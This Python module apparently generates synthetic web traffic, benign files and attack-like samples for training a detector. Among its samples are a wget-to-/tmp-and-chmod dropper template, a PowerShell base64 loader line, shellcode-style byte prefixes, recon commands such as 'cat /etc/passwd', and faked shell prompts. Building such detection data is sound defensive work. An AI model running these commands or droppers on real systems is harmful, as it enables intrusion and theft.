"""Paths, bodies and files. Those of attacks hold telltale text and random bytes, and nothing that works."""

import json
from random import Random
from urllib.parse import quote

from training.traffic import messages, ordinary, text

FORM, BINARY, JSON = "application/x-www-form-urlencoded", "application/octet-stream", "application/json"
Typed = tuple[bytes, str]

_MAGIC = {
    "png": (b"\x89PNG\r\n\x1a\n", "image/png"),
    "jpg": (b"\xff\xd8\xff\xe0", "image/jpeg"),
    "gif": (b"GIF89a", "image/gif"),
    "pdf": (b"%PDF-1.5\n\xe2\xe3", "application/pdf"),
    "zip": (b"PK\x03\x04", "application/zip"),
    "cab": (b"MSCF", BINARY),
    "gz": (b"\x1f\x8b\x08", BINARY),
}
_COMMANDS = ("id", "whoami", "uname -a", "cat /etc/passwd", "ls -la", "ifconfig", "ipconfig", "net user", "hostname")


def program(rng: Random) -> bytes:
    return rng.choice((b"MZ\x90\0\x03\0",) * 5 + (b"\x7fELF\x01\x01\x01",)) + rng.randbytes(900)


def stager(rng: Random) -> bytes:
    return rng.choice((program(rng), b"\xfc\xe8\x89\0\0\0" + rng.randbytes(900), b"\xfc\x48\x83\xe4\xf0" + bytes(400)))


def script(rng: Random) -> bytes:
    return rng.choice(
        (
            f"$s = New-Object IO.MemoryStream(,[Convert]::FromBase64String('{text.encoded(rng, 300, 600)}'))",
            f"#!/bin/sh\ncd /tmp; wget http://{text.address(rng)}/{text.token(rng, 1, 6)}; chmod +x *\n",
            f'var {text.token(rng, 3, 9)} = new ActiveXObject("{text.token(rng, 10, 200)}");',
        )
    ).encode()


def ordinary_file(rng: Random) -> tuple[str, bytes, str]:
    """Its extension, content and type."""
    if rng.random() < 0.5:
        extension = rng.choice(list(_MAGIC))
        return extension, _MAGIC[extension][0] + rng.randbytes(900), _MAGIC[extension][1]
    return rng.choice(
        (
            ("xml", document(rng)[0], "text/xml"),
            ("html", messages.page(rng), "text/html"),
            ("txt", text.words(rng, 1, 60).encode(), "text/plain"),
            ("js", f"(function({text.token(rng, 1, 1)}){{{text.words(rng, 20, 90, '.')}".encode(), "text/javascript"),
        )
    )


def document(rng: Random) -> Typed:
    values = rng.randrange(999), text.words(rng, 1, 3), text.hexadecimal(rng, 8, 40), text.encoded(rng, 8, 200), True
    fields = {rng.choice(text.WORDS): rng.choice(values) for _ in range(rng.randint(1, 12))}
    if rng.random() < 0.3:
        return ('<?xml version="1.0"?>' + "".join(f"<{k}>{v}</{k}>" for k, v in fields.items())).encode(), "text/xml"
    return json.dumps(fields).encode(), rng.choice((JSON, JSON, JSON, FORM))


def readable(rng: Random) -> Typed:
    """What programs and people post."""
    state = f"__VIEWSTATE={quote(text.encoded(rng, 20, 150), safe='')}&{ordinary.form(rng)}"
    return rng.choice((document(rng), document(rng), (ordinary.form(rng).encode(), FORM), (state.encode(), FORM)))


def opaque(rng: Random, most: int = 600) -> bytes:
    return rng.choice(
        (
            rng.randbytes(rng.randint(20, most)),
            text.encoded(rng, 30, most).encode(),
            text.hexadecimal(rng, 40, most).encode(),
        )
    )


def victim(rng: Random, between: str) -> str:
    details = [
        text.computer(rng),
        rng.choice(("admin", "Administrator", "user", rng.choice(text.WORDS))),
        f"Windows {rng.choice(('7', '10', '11', 'XP'))} {rng.choice(('Pro', 'Enterprise', 'x64'))}",
        text.hexadecimal(rng, 8, 32).upper(),
        rng.choice(("Windows Defender", "No AV", "x86", "US")),
    ]
    return between.join(rng.sample(details, rng.randint(4, 5)))


def command(rng: Random) -> str:
    return rng.choice(_COMMANDS)


def shell_output(rng: Random) -> str:
    user = rng.choice(("root", "www-data", rng.choice(text.WORDS)))
    return rng.choice(
        (f"uid=33({user}) gid=33({user})\n", "nt authority\\system\r\n", "root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:")
    )


def shell_greeting(rng: Random) -> str:
    user = rng.choice(text.WORDS)
    return rng.choice(
        (
            "Microsoft Windows [Version 10.0.19045.3803]\r\n(c) Microsoft Corporation.\r\n\r\nC:\\Windows\\system32>",
            f"PS C:\\Users\\{user}> ",
            "/bin/sh: 0: can't access tty; job control turned off\n$ ",
            f"bash: no job control in this shell\nwww-data@{user}:/var/www$ ",
            f"root@{user}:~# ",
        )
    )


def folder(rng: Random) -> str:
    return rng.choice(("/", "/", f"/{text.words(rng, 1, 3, '/')}/", f"/{text.token(rng, 1, 10)}/"))


def stem(rng: Random) -> str:
    return rng.choice((rng.choice(text.WORDS), rng.choice(text.WORDS), text.token(rng, 1, 12), "index"))
